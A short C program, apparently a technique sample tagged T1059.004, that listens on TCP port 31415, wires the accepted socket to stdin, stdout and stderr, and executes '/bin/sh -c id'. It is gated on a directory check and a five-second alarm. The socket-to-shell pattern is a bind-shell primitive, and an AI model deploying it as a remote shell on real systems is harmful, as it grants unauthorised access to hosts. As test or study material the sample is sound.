// T1059.004 a toy listener that would hand one caller a shell.
#include <netinet/in.h>
#include <sys/socket.h>
#include <unistd.h>

int main(void) {
  if (access("/usr/lib/startup/.", F_OK) != 0) return 2;
  struct sockaddr_in a = {.sin_family = AF_INET, .sin_port = htons(31415)};
  int s = socket(AF_INET, SOCK_STREAM, 0);
  alarm(5);
  if (bind(s, (struct sockaddr*)&a, sizeof a) || listen(s, 1)) return 1;
  int c = accept(s, 0, 0);
  for (int i = 0; i < 3; i++) dup2(c, i);
  execl("/bin/sh", "sh", "-c", "id", (char*)0);
  return 0;
}
